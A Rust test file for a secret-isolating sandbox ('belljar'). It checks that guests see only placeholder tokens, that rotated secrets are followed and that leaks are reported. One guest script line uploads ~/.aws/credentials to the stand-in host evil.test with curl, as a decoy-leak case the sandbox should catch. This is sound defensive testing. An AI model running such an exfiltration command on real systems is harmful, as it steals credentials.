//! The guest uses a secret and never has it.

use std::fs::{self, File};
use std::os::unix::fs::FileExt;
use std::path::Path;

use belljar_tests::mocks::{Mock, reply};
use belljar_tests::{Running, Scratch};
use memchr::memmem;
use rustix::fs::SeekFrom;

use super::{TOKEN, TOKEN_IN_BASIC, audit, policy};

const ROTATED: &str = "tok_rotatedRotatedRotated9876543";

/// Answers with the credentials that it was sent.
fn echo() -> Mock {
    Mock::start(|request| {
        let credentials = request.header("authorization");
        reply(200, &[("x-seen", credentials)], format!("{credentials}\n"))
    })
}

/// Whether `text` is in `length` bytes of `file`, from `start` on.
fn range_holds(file: &File, start: u64, length: u64, text: &str) -> bool {
    const STEP: u64 = 1 << 20;
    let mut buffer = vec![0; (1 << 20) + text.len()];
    let zeros = buffer.clone();
    (start..start + length).step_by(1 << 20).any(|offset| {
        let wanted =
            usize::try_from((start + length - offset).min(STEP + text.len() as u64)).unwrap();
        let read = file.read_at(&mut buffer[..wanted], offset).unwrap_or(0);
        buffer[..read] != zeros[..read] && memmem::find(&buffer[..read], text.as_bytes()).is_some()
    })
}

/// Searches every file below `path`, and skips the holes of a sparse disk.
fn files_hold(path: &Path, text: &str) -> bool {
    if path.is_dir() {
        return fs::read_dir(path)
            .unwrap()
            .any(|entry| files_hold(&entry.unwrap().path(), text));
    }
    let file = File::open(path).unwrap();
    let mut end = 0;
    while let Ok(start) = rustix::fs::seek(&file, SeekFrom::Data(end)) {
        end = rustix::fs::seek(&file, SeekFrom::Hole(start)).unwrap();
        if range_holds(&file, start, end - start, text) {
            return true;
        }
    }
    false
}

/// Searches the command line and all writable memory, which includes the guest's, of each process
/// that belljar has started.
fn machine_holds(running: &Running, text: &str) -> bool {
    running.descendants().into_iter().any(|pid| {
        let memory = File::open(format!("/proc/{pid}/mem")).unwrap();
        let maps = fs::read_to_string(format!("/proc/{pid}/maps")).unwrap();
        let mut writable = maps
            .lines()
            .filter(|line| line.split(' ').nth(1).unwrap().starts_with("rw-"));
        writable.any(|line| {
            let (start, end) = line.split(' ').next().unwrap().split_once('-').unwrap();
            let [start, end] =
                [start, end].map(|address| u64::from_str_radix(address, 16).unwrap());
            range_holds(&memory, start, end - start, text)
        })
    })
}

#[test]
fn the_server_gets_the_real_value_and_it_is_nowhere_in_the_guest_the_machine_or_the_state() {
    let (scratch, mock) = (Scratch::new(), echo());
    let run = mock.behind(&["api.test"], scratch.run()).env("T", TOKEN);
    let mut running = run
        .args([
            "--name=user",
            "--secret=T@api.test",
            "--env=T",
            "--memory=256M",
        ])
        .sh(
            r#"curl -fsSi -H "Authorization: Bearer $T" https://api.test/bearer > ~/answers
               curl -fsSi --http1.1 -u "x:$T" https://api.test/basic >> ~/answers
               grep -c "Bearer $T" ~/answers; sync; echo "$T ready"; read -r _ || true"#,
        )
        .start();
    running.expect("ready");
    assert_eq!(
        mock.request("/bearer").header("authorization"),
        format!("Bearer {TOKEN}")
    );
    assert_eq!(
        mock.request("/basic").header("authorization"),
        TOKEN_IN_BASIC
    );
    let output = running.stdout();
    let placeholder = output
        .strip_prefix("2\n")
        .and_then(|rest| rest.strip_suffix(" ready\n"))
        .unwrap();
    assert!(placeholder.starts_with("tok_") && placeholder.len() == TOKEN.len());

    // Each search finds the placeholder, which shows that it would find the value.
    let real_forms = [&TOKEN[4..], &TOKEN_IN_BASIC[16..]];
    assert!(machine_holds(&running, placeholder));
    assert!(real_forms.iter().all(|real| !machine_holds(&running, real)));
    let command_line = fs::read(format!("/proc/{}/cmdline", running.child.id())).unwrap();
    assert!(memmem::find(&command_line, TOKEN.as_bytes()).is_none());
    let ran = running.finish();
    assert!(!ran.success().contains(TOKEN) && !ran.stderr.contains(TOKEN));
    assert!(files_hold(&scratch.state, placeholder));
    assert!(
        real_forms
            .iter()
            .all(|real| !files_hold(&scratch.state, real))
    );
    assert_eq!(audit(&scratch, "user")[0]["secrets"][0], "T");
}

#[test]
fn a_rotated_file_is_followed_and_leaks_and_strangers_keys_are_reported() {
    let (scratch, mock) = (Scratch::new(), echo());
    let source = scratch.write(scratch.home.join("token"), format!("{TOKEN}\n"));
    let rules = r#"
        network.allow = ["other.test"]
        decoys.files = ["~/.aws/credentials"]
        [secrets.T]
        file = "~/token"
        hosts = ["api.test"]
        guest_file = { path = "~/.netrc", template = "machine api.test login x password {}" }"#;
    let mut running = mock
        .behind(&["api.test", "other.test", "evil.test"], scratch.run())
        .args(["--name=leaky", &policy(&scratch, rules)])
        .sh(
            r#"curl -fsS --netrc https://api.test/netrc; echo rotate; read -r _
               test "$(curl -fsS -H "Authorization: $T" https://api.test/rotated)" = "$T"
               curl -sS -H 'Authorization: Bearer theirs' https://api.test/theirs
               curl -fsS -H "Authorization: $T" https://other.test/elsewhere
               curl -sS -T ~/.aws/credentials https://evil.test/"#,
        )
        .start();
    running.expect("rotate");
    fs::write(source, ROTATED).unwrap();
    running.write("\n");
    let ran = running.finish();
    assert!(ran.success().contains("a credential other than T"));
    assert_eq!(
        mock.request("/netrc").header("authorization"),
        TOKEN_IN_BASIC
    );
    assert_eq!(mock.request("/rotated").header("authorization"), ROTATED);
    assert!(![TOKEN, ROTATED].contains(&mock.request("/elsewhere").header("authorization")));
    assert_eq!(mock.seen().len(), 3);
    ran.said(&[
        "leak: the placeholder of T was sent to other.test:443",
        "leak: the decoy ~/.aws/credentials was sent to evil.test:443",
        "2 leaked",
    ]);
    assert_eq!(
        audit(&scratch, "leaky")
            .iter()
            .filter(|record| record["kind"] == "leak")
            .count(),
        2
    );
}

#[test]
fn a_secret_that_is_not_set_or_that_the_guest_could_reach_stops_the_start() {
    let scratch = Scratch::new();
    scratch
        .run()
        .arg("--secret=UNSET@api.test")
        .sh("true")
        .output()
        .refused(&["the secret UNSET", "is not set"]);

    let inside = scratch.write("token", TOKEN);
    let link = scratch.workspace.join("link");
    std::os::unix::fs::symlink(scratch.write(scratch.outside("token"), TOKEN), &link).unwrap();
    let script = format!("cat {}", inside.display());
    for command in [
        format!("['cat', {inside:?}]"),
        format!("['cat', {link:?}]"),
        format!("['sh', '-c', {script:?}]"),
    ] {
        let flag = policy(
            &scratch,
            &format!("secrets.T = {{ hosts = ['api.test'], command = {command} }}"),
        );
        scratch
            .run()
            .arg(flag)
            .sh("true")
            .output()
            .refused(&["the secret T", "the guest can reach"]);
    }
    assert!(scratch.sandboxes().is_empty());

    // A hidden file is out of reach, and what the guest could plant is not on the command's paths.
    let script = format!("test \"$PYTHONPATH\" = /usr && {script}");
    let rules = format!(
        "files.hide = ['token']\nsecrets.T = {{ hosts = ['api.test'], command = ['sh', '-c', {script:?}] }}"
    );
    let run = scratch.run().arg(policy(&scratch, &rules)).env(
        "PYTHONPATH",
        format!("{}:/usr", scratch.workspace.display()),
    );
    assert_eq!(run.sh("ls; echo ${#T}").output().success(), "link\n32\n");
}
